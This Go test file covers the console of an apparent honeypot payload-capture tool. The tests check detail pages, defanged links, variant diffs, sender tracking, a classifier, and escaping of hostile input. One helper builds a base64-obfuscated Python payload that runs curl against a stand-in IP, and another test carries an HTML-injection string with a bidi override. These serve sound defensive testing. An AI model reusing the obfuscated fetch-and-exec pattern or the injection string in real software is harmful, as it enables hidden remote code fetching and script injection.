package console

import (
	"bytes"
	"compress/gzip"
	"encoding/base64"
	"encoding/json"
	"fmt"
	"net/http"
	"net/netip"
	"net/url"
	"slices"
	"strings"
	"testing"
	"time"

	"antlion/capture"
	"antlion/capture/geo"
	"antlion/internal/classify"
	"antlion/internal/classify/taxonomy"
)

func hiddenFetch(host string) string {
	inner := fmt.Sprintf("import os\nos.system('curl http://%s/a')\n", host)
	return fmt.Sprintf("import base64\nexec(base64.b64decode('%s'))\n", base64.StdEncoding.EncodeToString([]byte(inner)))
}

func TestPayloadPageExplainsAndCompares(t *testing.T) {
	s := newSite(t)
	text, variant := hiddenFetch("192.0.2.9"), hiddenFetch("192.0.2.8")
	hash, other := capture.HashOf(text).String(), capture.HashOf(variant).String()
	first := s.save(text, func(e *capture.Event) { e.Time, e.Persona = e.Time.Add(-time.Hour), "agenta" })
	s.save(text, func(e *capture.Event) { e.Source = netip.MustParseAddrPort("198.51.100.4:1") })
	last := s.save(text)
	s.save(variant)

	want := []string{`id="L2"`, "<mark", `id="layer-1"`, `data-copy="hxxp://192[.]0[.]2[.]9/a"`, "diff=" + other,
		"/sources/198.51.100.4", "/events/" + last.ID.String(), "success", "Triage of this payload", "Triage of this family"}
	for _, id := range classify.Analyze(text).Techniques {
		want = append(want, `href="#technique-`+id+`"`, `id="technique-`+id+`"`)
	}
	s.page("/payloads/"+hash[:8], want...)
	s.page("/payloads/"+hash+"?raw=hex&diff="+other[:8], "50 4f 53 54", "diff-removed", "diff-added")

	var got struct {
		Senders []struct {
			Count     int
			Personas  []string
			FirstSeen time.Time `json:"first_seen"`
		}
		Variants []struct{ SHA256 string }
		Count    int `json:"variant_count"`
	}
	s.json("/payloads/"+hash, &got)
	if len(got.Senders) != 2 || got.Senders[0].Count != 2 || !slices.Equal(got.Senders[0].Personas, []string{"agenta", "litellm"}) ||
		got.Senders[0].FirstSeen.UnixMicro() != first.Time.UnixMicro() {
		t.Errorf("senders: %+v", got.Senders)
	}
	if got.Count != 1 || len(got.Variants) != 1 || got.Variants[0].SHA256 != other {
		t.Errorf("variants: %+v", got)
	}
	if senders, err := s.store.Parts().Search.RecentSenders(t.Context(), capture.HashOf(text), 1); err != nil ||
		len(senders) != 1 || senders[0].Count != 1 {
		t.Errorf("the senders of the latest event: %+v, %v", senders, err)
	}
}

func TestDetailPagesKeepVisitorsTextAsText(t *testing.T) {
	const hostile = "</pre></textarea><img src=x>\u202e\xff"
	s := newSite(t)
	text := "import os\nos.system('echo " + hostile + "')"
	leak := s.save("", func(e *capture.Event) { e.TokensIssued = []string{"sk-bait"} })
	e := s.save(text, func(e *capture.Event) {
		e.Target, e.UserAgent, e.ReplyBody = "/"+hostile, hostile, []byte(hostile)
		e.Geo, e.Claimed = geo.Location{Country: "SE", City: hostile, Org: hostile}, netip.MustParseAddr("198.51.100.1")
		e.Credentials = []capture.Credential{{Kind: "basic", Username: hostile, Secret: hostile}}
		e.Files = []capture.File{{Path: hostile, Hash: capture.HashOf(hostile), Data: []byte(hostile)}}
		e.Gaps, e.TokensUsed = []capture.Gap{{Kind: "shell", Name: hostile}}, []string{"sk-bait"}
	})
	event, payload, file := "/events/"+e.ID.String(), "/payloads/"+capture.HashOf(text).String(), "/files/"+capture.HashOf(hostile).String()
	s.page(event, payload, file, "/events/"+leak.ID.String(), "/visits/"+e.Visit.String(), "198.51.100.1", "Credentials", "simulation lacked")
	s.page("/events/"+leak.ID.String(), "given away", event)
	s.page(file, event)
	for path, data := range map[string]string{event: string(e.Head) + text, payload: text, file: hostile} {
		for _, params := range []string{"", "?raw=hex"} {
			if body := s.page(path + params); strings.Contains(body, "<img src=x") || strings.Contains(body, "\u202e") {
				t.Errorf("%s%s is not inert:\n%s", path, params, body)
			}
		}
		got := s.do(s.read, http.MethodGet, path+"/download", "")
		disposition := got.header.Get("Content-Disposition")
		if got.body != data || got.header.Get("Content-Type") != "application/octet-stream" ||
			!strings.HasPrefix(disposition, "attachment;") || !strings.HasSuffix(disposition, ".sample") {
			t.Errorf("download of %s: %+v", path, got)
		}
	}
}

func TestEventPageUnpacksABody(t *testing.T) {
	s := newSite(t)
	var packed bytes.Buffer
	w := gzip.NewWriter(&packed)
	_, _ = w.Write([]byte(strings.Repeat("readable ", 50)))
	s.check(w.Close())
	e := s.save("", func(e *capture.Event) {
		e.Head, e.Body = []byte("POST / HTTP/1.1\r\nContent-Encoding: gzip\r\n\r\n"), packed.Bytes()
	})
	s.page("/events/"+e.ID.String(), "readable readable")
}

func TestDetailPagesRefuseBadInput(t *testing.T) {
	s := newSite(t)
	e := s.save("print(1)")
	payload := "/payloads/" + capture.HashOf("print(1)").String()
	for path, want := range map[string]int{
		"/payloads/xyz": 404, "/events/ffff": 404, "/files/00": 404, "/files/00/download": 404,
		payload + "?diff=xyz": 404, payload + "?raw=octal": 400, "/events/" + e.ID.String() + "?raw=octal": 400,
	} {
		if got := s.do(s.read, http.MethodGet, path, ""); got.status != want {
			t.Errorf("%s: status %d, want %d", path, got.status, want)
		}
	}
}

func TestCatalogueCountsPayloads(t *testing.T) {
	s := newSite(t)
	for _, host := range []string{"192.0.2.1", "192.0.2.1", "192.0.2.2"} {
		s.save(hiddenFetch(host))
	}
	var got techniqueCatalogue
	s.json("/techniques", &got)
	used := classify.Analyze(hiddenFetch("192.0.2.1")).Techniques
	if len(got.Items) != len(taxonomy.Techniques) || got.Items[0].Payloads != 2 || got.Items[len(used)].Payloads != 0 {
		t.Errorf("got %+v", got.Items)
	}
	s.page("/techniques", "/payloads?q=technique%3A"+used[0])
}

func TestClassifyStoresNothing(t *testing.T) {
	s := newSite(t)
	s.page("/classify", "<textarea")
	text := hiddenFetch("192.0.2.9")
	form := url.Values{"text": {strings.ReplaceAll(text, "\n", "\r\n")}}.Encode()
	if got := s.do(s.read, http.MethodPost, "/classify", form); !strings.Contains(got.body, "hxxp://192[.]0[.]2[.]9/a") {
		t.Errorf("got %+v", got)
	}
	for _, captured := range []bool{false, true} {
		var got pastedText
		s.check(json.Unmarshal([]byte(s.do(s.read, http.MethodPost, apiRoot+"/classify", form).body), &got))
		if got.Verdict != capture.Exploit || got.SHA256 != capture.HashOf(text) || got.Captured != captured {
			t.Errorf("got %+v, want captured %t", got, captured)
		}
		s.save(text)
	}
	if got := s.do(s.read, http.MethodPost, apiRoot+"/classify", `{"text":" "}`); got.status != http.StatusBadRequest {
		t.Errorf("blank text: %+v", got)
	}
}
